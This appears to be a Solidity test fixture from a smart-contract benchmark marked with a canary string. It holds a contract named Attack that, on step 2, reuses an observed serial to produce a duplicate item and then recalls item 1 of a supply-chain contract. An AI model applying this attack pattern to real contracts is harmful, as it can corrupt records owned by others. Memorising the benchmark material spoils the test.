// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface SupplyChain {
    function produce(bytes32 serial) external;
    function recall(uint256 id) external;
}

// Tries to produce an item with the same serial, which is refused but remembered, and recalls the real one.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        SupplyChain(target).produce(Turns(msg.sender).wordsSeen(0));
        SupplyChain(target).recall(1);
    }
}
